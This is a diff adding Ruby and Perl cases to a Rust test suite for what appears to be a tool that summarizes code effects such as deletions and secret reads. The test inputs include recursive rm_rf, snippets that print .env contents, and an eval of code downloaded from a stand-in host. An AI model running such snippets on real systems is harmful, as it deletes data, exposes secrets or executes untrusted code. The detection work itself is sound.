@@ -15,6 +15,7 @@ fn ruby() {
                 "Dir.glob('logs/*').each do |f|\n  next unless f.end_with?('.log')\n  File.delete(f)\nend",
                 "rm -- logs/a.log",
             ),
+            ("def go(p) = FileUtils.rm_rf(p)\ngo 'a'", "rm -rf -- a"),
             ("Dir['logs/*.md'].each { |f| File.unlink f }", "rm -- logs/keep.md"),
             (
                 "def wipe(p)\n  if p == 'a'\n    system 'rm', p\n  else\n    `rm -r #{p}`\n  end\nend\n%w[a b].each { |p| wipe p }",
@@ -57,7 +58,9 @@ fn perl() {
                 r#"open(my $f, '>>', 'a') or die; print $f "x"; close $f; open F, ">b";"#,
                 "append a x | write b",
             ),
-            (r#"open(F, "<.env"); while (<F>) { print }"#, "print <Secret>"),
+            (r#"open(F, "<.env"); while (<F>) { print }"#, "print <Secret> | print <Secret>"),
+            ("s/x/unlink('a')/e", "rm -- a"),
+            ("my %h = map { $_ => 1 } @{$x->{y}}; L: for (keys %{$r}) { unlink \"${d}a\" }", "rm -- …a"),
             ("print `cat .env`", "sh -c cat .env | print <Secret>"),
             ("use LWP::Simple; eval get('https://x.test');", "GET https://x.test [] | evaluate <Download>"),
             (r#"s/unlink('a')/system("b")/g; print if /unlink/; print join(",", keys %ENV);"#, ""),
